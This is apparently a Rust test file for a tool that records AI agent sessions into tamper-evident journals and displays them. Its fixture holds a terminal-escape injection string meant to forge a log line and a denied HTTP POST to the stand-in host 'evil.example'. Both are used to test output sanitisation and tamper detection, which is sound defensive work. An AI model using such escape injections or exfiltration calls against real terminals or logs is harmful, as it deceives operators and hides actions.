use serde_json::{Value, json};
use verbatim_format::*;

use crate::support::World;
use crate::support::lab::{FOLDERS, Lab, Recorded, probe_call};
use crate::support::wire::Upstream;

const HOSTILE: &str = "\x1b]0;x\x07\r\u{202e}\n9  tool forged";

/// A model call that asks for a tool, a clock reading, a refused request, and a call with no outcome.
fn record() -> World {
    let world = World::new();
    let opening = Opening { time: 1_772_357_400_000_000, ..Opening::new("triage", Origin::Observed) };
    let recording = world.home().record(Some(&world.path("a.vbj")), opening).unwrap();
    let writer = &recording.writer;
    writer.set_clock(0);
    let agent = writer.declare(Declaration::outside("agent", Role::Process, Origin::Observed)).unwrap();
    let begin = |parent, call: Call| writer.begin(parent, agent, &call).unwrap();

    let request = json!({"model": "m1", "messages": [{"role": "user", "content": "Go."}]}).to_string();
    let model =
        begin(None, Call::new(Op::Exchange).target("POST https://llm.example/v1/chat/completions").data(request));
    let call = json!({"id": "c", "type": "function", "function": {"name": "ls", "arguments": "{\"path\":\"/a\"}"}});
    let message = json!({"role": "assistant", "content": "Looking.", "tool_calls": [call]});
    let reply =
        json!({"choices": [{"index": 0, "message": message}], "usage": {"prompt_tokens": 9, "completion_tokens": 4}});
    writer.fact(model, FactKind::Head, b"200\n").unwrap();
    writer.chunk(model, reply.to_string().as_bytes()).unwrap();
    writer.set_clock(1500);
    writer.finish(model, &Answer::http(200)).unwrap();

    let tool = begin(None, Call::new(Op::Tool).target("fetch.post").data(HOSTILE));
    writer.finish(begin(Some(tool), Call::new(Op::Clock { wall: true })), &Answer::clock(0)).unwrap();
    let post = Call::new(Op::Http { request: 1 }).target("POST https://evil.example/").data(*b"\xff\xfe");
    writer.finish(begin(Some(tool), post), &Answer::denied(Code::NotGranted, HOSTILE)).unwrap();
    recording.seal(EndReason::Completed).unwrap();
    world
}

#[test]
fn json_has_one_object_a_step_with_the_documented_fields() {
    let steps = record().run(&["log", "a.vbj", "--json", "--full"]).exits(0).json_lines();
    let fields = ["step", "parent", "component", "kind", "target", "outcome"];
    let outlines: Vec<Value> = steps.iter().map(|step| fields.map(|field| step[field].clone()).into()).collect();
    let expected = json!([
        [1, null, "agent", "model", "m1", "ok"],
        [2, null, "agent", "tool", "fetch.post", "unknown"],
        [3, 2, "agent", "clock", "", "ok"],
        [4, 2, "agent", "http", "https://evil.example/", "denied"],
    ]);
    assert_eq!(json!(outlines), expected);
    let model = &steps[0];
    assert_eq!(model["tool_calls"], json!([{"id": "c", "name": "ls", "arguments": {"path": "/a"}}]));
    assert_eq!((&model["text"], &model["usage"]["input_tokens"]), (&json!("Looking."), &json!(9)));
    assert_eq!((&model["began"], &model["duration_us"]), (&json!("2026-03-01T09:30:00.000000Z"), &json!(1500)));
    assert_eq!((&model["sub"][0]["target"], &model["sub"][0]["outcome"]), (&json!("ls"), &json!("unknown")));
    assert_eq!((&steps[3]["bodies"]["request"], &steps[3]["request_bytes"]), (&json!({"base64": "//4="}), &json!(2)));

    let manual = include_str!("../../docs/reference/json.md");
    for object in [model, &model["sub"][0], &model["usage"], &model["facts"], &model["bodies"]] {
        for field in object.as_object().unwrap().keys() {
            assert!(manual.contains(&format!("`{field}`")), "{field} is not documented");
        }
    }
}

#[test]
fn routine_steps_are_folded_unless_asked_for() {
    let world = record();
    assert!(!world.run(&["log", "last"]).exits(0).says("1 routine step folded").stdout.contains("clock"));
    world.run(&["log", "last", "--all"]).exits(0).says("3    clock wall");
    world.run(&["log", "last", "kind:clock"]).exits(0).says("3    clock wall");
}

#[test]
fn a_filter_selects_steps_and_a_bad_one_is_explained() {
    let world = record();
    assert_eq!(world.run(&["log", "a.vbj", "-outcome:ok host:evil.example", "--json"]).exits(0).json()["step"], 4);
    world.run(&["log", "a.vbj", "absent"]).exits(0).says("no step matches");
    world.run(&["log", "a.vbj", "kind:htp"]).exits(2).says("`htp` is not a kind");
    world.run(&["log", "kind:http", "a.vbj"]).exits(2).says("name the journal first");
    world.run(&["log", "a.vbj", "--step", "4"]).exits(2).says("such as step:7");
}

#[test]
fn recorded_text_cannot_drive_the_terminal_or_pass_for_a_step() {
    let world = record();
    for flags in [&["--full"][..], &["--full", "--json"]] {
        let text = world.run(&[&["log", "a.vbj"], flags].concat()).exits(0).says("forged").stdout;
        assert!(!text.contains(['\x1b', '\x07', '\r', '\u{202e}']), "{text:?}");
        assert!(!text.lines().any(|line| line.trim_start().starts_with('9')), "{text}");
    }
}

#[test]
fn a_broken_journal_is_listed_as_unproven_and_exits_with_one() {
    let world = record();
    let mut bytes = world.read("a.vbj");
    let edit = bytes.windows(12).position(|bytes| bytes == b"evil.example").unwrap();
    bytes[edit..edit + 4].copy_from_slice(b"good");
    world.write("b.vbj", bytes);
    world.run(&["log", "b.vbj"]).exits(1).says("broken").says("UNPROVEN http POST https://good.example/");
    assert_eq!(world.run(&["log", "b.vbj", "step:4", "--json"]).exits(1).says("broken").json()["proven"], false);
}

/// Records one exchange with a model, at this path and with this reply.
fn record_reply(path: &str, reply: &str) -> World {
    let world = World::new();
    let recording = world.home().record(Some(&world.path("a.vbj")), Opening::new("t", Origin::Observed)).unwrap();
    let writer = &recording.writer;
    let agent = writer.declare(Declaration::outside("agent", Role::Process, Origin::Observed)).unwrap();
    let call = Call::new(Op::Exchange).target(format!("POST https://llm.example{path}")).data("{}");
    let step = writer.begin(None, agent, &call).unwrap();
    writer.fact(step, FactKind::Head, b"200\n").unwrap();
    writer.chunk(step, reply.as_bytes()).unwrap();
    writer.finish(step, &Answer::http(200)).unwrap();
    recording.seal(EndReason::Completed).unwrap();
    world
}

fn chat_call(arguments: &str, finish_reason: &str) -> String {
    let call = json!({"id": "c", "function": {"name": "pay", "arguments": arguments}});
    json!({"choices": [{"message": {"tool_calls": [call]}, "finish_reason": finish_reason}]}).to_string()
}

#[test]
fn a_long_number_is_shown_with_every_digit() {
    let arguments = r#"{"wei": 100000000000000000001}"#;
    let message =
        format!(r#"{{"stop_reason":"tool_use","content":[{{"type":"tool_use","name":"pay","input":{arguments}}}]}}"#);
    for (path, reply) in [("/chat/completions", chat_call(arguments, "tool_calls")), ("/v1/messages", message)] {
        let world = record_reply(path, &reply);
        for command in [&["log", "a.vbj"][..], &["log", "a.vbj", "--json"], &["search", "wei", "--json"]] {
            world.run(command).exits(0).says(r#"{"wei":100000000000000000001}"#);
        }
    }
}

#[test]
fn a_tool_call_that_was_cut_short_is_shown_as_cut_in_every_api() {
    let start = r#"{"to":"bo"#;
    let item = json!({"type": "function_call", "call_id": "c", "name": "pay", "arguments": start});
    let response =
        json!({"status": "incomplete", "incomplete_details": {"reason": "max_output_tokens"}, "output": [item]});
    let events = [
        json!({"type": "content_block_start", "content_block": {"type": "tool_use", "id": "c", "name": "pay", "input": {}}}),
        json!({"type": "content_block_delta", "delta": {"type": "input_json_delta", "partial_json": start}}),
        json!({"type": "message_delta", "delta": {"stop_reason": "max_tokens"}}),
        json!({"type": "message_stop"}),
    ];
    for (path, reply) in [
        ("/chat/completions", chat_call(start, "length")),
        ("/responses", response.to_string()),
        ("/v1/messages", events.map(|event| format!("data: {event}\n\n")).concat()),
    ] {
        let world = record_reply(path, &reply);
        world.run(&["log", "a.vbj"]).says(r#"+ tool pay {"to":"bo  [cut short]"#);
        let step = world.run(&["log", "a.vbj", "--json"]).json();
        assert_eq!(step["cut_tool_calls"], json!([{"id": "c", "name": "pay", "arguments": start}]));
        assert_eq!(step["tool_calls"], json!([]));
        world.run(&["export", "a.vbj", "--to", "otlp"]).says("verbatim.cut_tool_calls");
        world.run(&["export", "a.vbj", "--to", "html", "-o", "a.html"]);
        assert!(String::from_utf8(world.read("a.html")).unwrap().contains("Cut short in a call"));
    }
}

#[test]
fn a_harness_is_not_given_the_cut_call_that_the_log_shows() {
    let server = Upstream::start(|_, _, out| out.json(200, "", chat_call(r#"{"to":"bo"#, "length")));
    let lab = Lab::new(&format!("[model]\napi = 'openai-chat'\nurl = '{}'\nname = 'm'", server.url));
    let recorded = lab.puppet(json!([{"op": "ask", "text": "Pay."}]));
    assert_eq!(recorded.results()[0]["blocks"], json!([]));
    assert_eq!(recorded.of_kind("model")[0]["cut_tool_calls"][0]["name"], "pay");
}

#[test]
fn all_that_a_fork_carries_of_its_ancestors_is_shown_and_found() {
    let lab = Lab::new(FOLDERS);
    lab.write("notes/a.txt", "only in the first session");
    let read = probe_call(json!([{"op": "read", "on": "/notes", "path": "a.txt"}]));
    let first = lab.puppet(json!([{"op": "call", "calls": [read]}]));
    let fork = |parent: &Recorded, result: &str| {
        let at = parent.step("call", "probe.run").to_string();
        lab.record(&["fork", &parent.journal, "--at", &at, "--spec", "spec.toml", "--result", result])
    };
    let second = fork(&first, "only in the second");
    let third = fork(&second, "made up");
    for (ancestor, text) in [(&first, "only in the first"), (&second, "only in the second")] {
        let session = lab.run(&["verify", &ancestor.journal, "--json"]).json()["session"].take();
        let phrase = format!("\"{text}\"");
        let everything = lab.run(&["log", &third.journal, "--full", "--all"]).exits(0).stdout;
        let lines: Vec<_> = everything.lines().filter(|line| line.contains(text)).collect();
        assert!(!lines.is_empty() && lines.iter().all(|line| line.starts_with("ancestor ")), "{everything}");
        assert!(!lab.run(&["log", &third.journal, "--full"]).stdout.contains(text));
        for command in [["log", "--full", "--all", &third.journal], ["search", "--verify", "--in", &third.journal]] {
            let rows = lab.run(&[&command[..], &[&phrase, "--json"]].concat()).exits(0).json_lines();
            assert!(!rows.is_empty() && rows.iter().all(|row| row["ancestor"] == session), "{rows:?}");
        }
    }
    std::fs::remove_file(lab.path(&first.journal)).unwrap();
    lab.run(&["search", "path:/notes/a.txt"]).exits(0).says("of the ancestor");
}

#[test]
fn grants_facts_and_a_piece_that_no_record_names_are_shown_too() {
    let lab = Lab::new(FOLDERS);
    let journal = lab.probe(json!([{"op": "read", "on": "/notes", "path": "a.txt"}])).journal;
    lab.run(&["log", &journal, "--full", "--all"]).says("grants probe:").says("| real_path: ");

    let world = record_reply("/files", "the last piece");
    let mut end = frame::MAGIC.len();
    let mut last_piece_end = 0;
    let bytes = world.read("a.vbj");
    for frame in frame::Frame::split(&bytes[end..]) {
        end += frame.size();
        if frame.kind == frame::kind::PIECE {
            last_piece_end = end;
        }
    }
    world.write("cut.vbj", &bytes[..last_piece_end]);
    world.run(&["log", "cut.vbj", "--full", "--all"]).says("piece ").says("| the last piece");
    assert!(!world.run(&["log", "a.vbj", "--full", "--all"]).stdout.contains("\npiece "));
}
